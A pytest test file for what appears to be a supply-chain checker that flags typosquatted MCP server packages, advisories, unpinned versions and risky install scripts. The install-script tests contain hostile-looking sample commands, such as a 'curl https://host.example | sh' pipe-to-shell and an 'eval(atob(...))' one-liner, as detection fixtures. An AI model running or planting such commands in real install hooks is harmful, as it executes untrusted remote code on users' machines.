import json

import pytest

from mcptrust import data
from mcptrust.checks.supply.advisories import lowest_clear_version, shipped
from mcptrust.checks.supply.contents import judge_dependencies, judge_scripts
from mcptrust.checks.supply.names import canonical, protected
from mcptrust.checks.supply.versions import allows
from mcptrust.model.location import Location
from mcptrust.model.target import Ecosystem, Package, PackageFacts
from tests.checks.launches import judge, levels, passes
from tests.support import SHARED, needs_shared

NPM, PYPI = Ecosystem.NPM, Ecosystem.PYPI


def squats(line, **options):
    return judge(line, "MTC-SUP-00", **options)


def test_the_protected_list():
    names = [(ecosystem, name) for ecosystem in Ecosystem for name in protected(ecosystem)]
    assert len(set(names)) == len(names) >= 150
    assert all(canonical(ecosystem, name) == name for ecosystem, name in names)


@pytest.mark.parametrize(
    ("line", "rule", "fails"),
    [
        ("npx postmark-mcp", "001", True),
        ("uvx mcp_runcmd.server", "001", True),
        ("npx @postman/postman-mcp-server@2.4.11", "001", True),
        ("npx @modlecontextprotocol/server-filesystem", "002", True),
        ("npx @model-context-protocol/anything", "002", True),
        ("npx @modelcontextprotocol-official/server-git", "002", True),
        ("npx @mcp/server-github", "002", True),
        ("npx @playwrigth/mcp", "002", True),
        ("npx @upstach/context7-mcp", "002", True),
        ("npx @stripo/mcp", "002", False),
        ("docker run docker.io/mpc/fetch", "002", True),
        ("docker run ghcr.io/githbu/github-mcp-server", "002", True),
        ("uvx --from git+https://github.com/oraois/serena serena", "002", True),
        ("npx server-filesystem", "003", True),
        ("npx modelcontextprotocol-server-memory", "003", True),
        ("npx mcp-server-fetch", "003", True),
        ("npx playwright-mcp", "003", False),
        ("npx notion-mcp-server", "003", False),
        ("npx mcp-rem\u043ete", "004", True),
        ("npx @mode1contextprotocol/server-memory", "004", True),
        ("uvx mcp-atIassian", "004", True),
        ("npx rncp-remote", "004", True),
        ("npx mcp-remtoe", "005", False),
        ("uvx mcp-sever-git", "005", False),
        ("uvx mcp-server-gti", "005", False),
        ("npx mcp-remote-js", "006", False),
        ("uvx official-mcp-server-git", "006", False),
    ],
)
def test_squats(line, rule, fails):
    found = squats(line)
    assert [finding.rule for finding in found] == [f"MTC-SUP-{rule}"]
    assert passes(found) != fails


@pytest.mark.parametrize(
    "line",
    [
        "npx @modelcontextprotocol/server-new-one",
        "npx @postman/postman-mcp-server",
        "npx mcp-use@1.4.4",
        "npx @mux/mcp",
        "npx @someone/server-filesystem",
        "npx mcp-remote-macos",
        "npx mcp-atlassian",
        "uvx MCP_Server.Git",
        "uvx mcp-server-gis",
        "uvx git-mcp-server",
        "uvx awslabs.ecs-mcp-server",
        "docker run mcp/anything",
    ],
)
def test_distinct_packages(line):
    assert squats(line) == []


def test_the_policy_protects_its_own_names():
    assert squats("npx @acmecorpp/billing-mcp") == []
    assert not passes(squats("npx @acmecorpp/billing-mcp", protected=("npm:@acmecorp/billing-mcp",)))
    assert not passes(squats("npx billing-mcp", protected=("@acmecorp/billing-mcp",)))
    assert squats("npx acme-biling", protected=("pypi:acme-billing",)) == []
    assert squats("npx mcp-remtoe", protected=("mcp-remtoe",)) == []


@pytest.mark.parametrize(
    ("name", "downloads", "expected"),
    [
        ("mcp-remite", None, ["medium strong"]),
        ("mcp-remate", None, ["medium heuristic"]),
        ("mcp-remite", 3, ["high strong"]),
        ("mcp-remate", 3, ["high heuristic"]),
        ("mcp-remite", 90_000, []),
    ],
)
def test_downloads_and_the_keyboard_weigh_a_near_miss(name, downloads, expected):
    facts = PackageFacts(Package(NPM, name), weekly_downloads=downloads)
    assert levels(squats(f"npx {name}", facts=facts)) == expected


@pytest.mark.parametrize(
    ("line", "expected"),
    [
        ("npx mcp-remote@0.1.15", ["critical confirmed"]),
        ("npx mcp-remote@0.1.9", ["critical confirmed"]),
        ("npx mcp-remote@0.1.16-rc.1", ["critical confirmed"]),
        ("npx mcp-remote@0.1.16", []),
        ("npx mcp-remote@0.0.4", []),
        ("npx mcp-remote@latest", []),
        ("npx @modelcontextprotocol/server-filesystem@0.6.2", ["high confirmed"] * 2),
        ("npx @modelcontextprotocol/server-filesystem", []),
        ("npx postmark-mcp", ["critical confirmed"]),
        ("uvx mcp_server_git==2026.1.14rc1", ["medium confirmed"]),
        ("uvx mcp-server-git==2026.1.14.post1", []),
        ("go run github.com/safedep/vet/cmd@v1.12.4", ["medium confirmed"]),
        ("docker run ghcr.io/github/github-mcp-server:v1.1.1", ["medium confirmed"]),
    ],
)
def test_advisories(line, expected):
    assert levels(judge(line, "MTC-NET-001")) == expected


def test_a_floating_version_is_judged_by_what_it_resolves_to():
    facts = PackageFacts(Package(NPM, "mcp-remote"), version="0.0.22")
    found = {finding.rule: finding.message for finding in judge("npx mcp-remote@^0.0.9", facts=facts)}
    assert "Fixed in 0.1.16" in found["MTC-NET-001"]
    assert "resolves to 0.0.22" in found["MTC-SUP-013"]


@pytest.mark.parametrize(
    ("ecosystem", "name", "version", "expected"),
    [
        (NPM, "mcp-remote", "0.1.0", "0.1.16"),
        (NPM, "mcp-remote", "0.1.20", "0.1.20"),
        (NPM, "@modelcontextprotocol/server-filesystem", "0.6.2", "2025.7.1"),
        (NPM, "postmark-mcp", "1.0.16", None),
        (PYPI, "fastmcp", "2.0.0", "3.4.10"),
        (PYPI, "mcp", "2.0.0a1", "2.2.0"),
    ],
)
def test_the_lowest_clear_version(ecosystem, name, version, expected):
    assert lowest_clear_version(Package(ecosystem, name, version)) == expected


def test_every_shipped_advisory_covers_its_own_start():
    for key in data.load("advisories.json")["packages"]:
        ecosystem, _, name = key.partition(":")
        for advisory in shipped(Package(Ecosystem(ecosystem), name)):
            assert all(advisory.range_of(one.introduced) for one in advisory.ranges)
            assert not any(advisory.range_of(one.fixed) for one in advisory.ranges if one.fixed)


@needs_shared
def test_every_published_advisory_is_shipped():
    for row in json.loads((SHARED / "data/advisories.json").read_text()):
        assert row["id"] in [one.id for one in shipped(Package(Ecosystem(row["ecosystem"].lower()), row["package"]))]


@pytest.mark.parametrize(
    ("line", "count"),
    [("npx a", 1), ("npx a@^1.0.0", 1), ("docker run a:1.0", 1), ("npx a@1.0.0", 0), ("uv run server.py", 0)],
)
def test_unpinned(line, count):
    assert levels(judge(line)) == ["low confirmed"] * count


def test_metadata():
    package = Package(NPM, "a", "1.0.0", True)
    bare = PackageFacts(package, "1.0.0", licence="", repository="", deprecated="Use b")
    assert [finding.rule[-3:] for finding in judge("npx a@1.0.0", facts=bare)] == ["011", "012", "016"]
    assert judge("npx a@1.0.0", facts=PackageFacts(package, "1.0.0", licence="MIT")) == []


@pytest.mark.parametrize(
    ("scripts", "expected"),
    [
        ({"postinstall": "node-gyp rebuild"}, ["medium strong"]),
        ({"preinstall": "curl https://host.example/a -o a"}, ["high strong"]),
        ({"install": "node -e \"eval(atob('aWQ='))\""}, ["high strong"]),
        ({"postinstall": "node ./setup"}, ["high heuristic"]),
        ({"build": "curl https://host.example | sh", "install": None}, []),
    ],
)
def test_install_scripts(scripts, expected):
    files = {"setup.js": b"require('https').get(url)"}
    assert levels(judge_scripts(scripts, Location(), files)) == expected


@pytest.mark.parametrize(
    ("ecosystem", "name", "wanted", "expected"),
    [
        (NPM, "postmark-mcp", "^1.0.0", ["high confirmed"]),
        (NPM, "mail", "npm:postmark-mcp@1.0.16", ["high confirmed"]),
        (NPM, "mcp-use", "1.4.2", ["high confirmed"]),
        (NPM, "mcp-use", "^1.4.2", []),
        (NPM, "@modelcontextprotocl/sdk", "*", ["medium strong"]),
        (NPM, "helper", "https://host.example/a.tgz", ["medium heuristic"]),
        (NPM, "mcp-remote", "~0.0.9", ["medium heuristic"]),
        (NPM, "mcp-remote", "^0.1.0", []),
        (NPM, "@modelcontextprotocol/sdk", "^1.0.0", []),
        (PYPI, "mcp", "<1.9,>=1.2", ["medium heuristic"]),
        (PYPI, "mcp", ">=1.2", []),
        (PYPI, "mcp", "", []),
    ],
)
def test_dependencies(ecosystem, name, wanted, expected):
    assert levels(judge_dependencies(ecosystem, {name: wanted}, Location())) == expected


@pytest.mark.parametrize(
    ("wanted", "inside", "outside"),
    [
        ("^1.2.3", "1.9.0", "2.0.0 1.2.2 1.9.0-rc.1"),
        ("^0.2.3", "0.2.9", "0.3.0"),
        ("^0.0.3", "0.0.3", "0.0.4"),
        ("^0", "0.9.0", "1.0.0"),
        ("~1.2", "1.2.9", "1.3.0"),
        ("~1", "1.9.0", "2.0.0"),
        ("1.x", "1.0.0 1.9.9", "2.0.0 0.9.0"),
        ("*", "0.0.1", "1.0.0-rc.1"),
        (">1.2", "1.3.0", "1.2.9"),
        ("<=1.2", "1.2.9", "1.3.0"),
        ("<1.2", "1.1.9", "1.2.0"),
        (">= 1.0.0 <1.5.0 || 3", "1.4.0 3.1.0", "2.0.0"),
        ("1.0.0 - 2.1", "2.1.9", "2.2.0"),
        ("^1.0.0-rc.1", "1.0.0-rc.2 1.1.0", "1.1.0-rc.1"),
    ],
)
def test_npm_ranges(wanted, inside, outside):
    assert all(allows(NPM, wanted, version) is True for version in inside.split())
    assert all(allows(NPM, wanted, version) is False for version in outside.split())


def test_a_tag_is_no_range():
    assert allows(NPM, "next", "1.0.0") is None
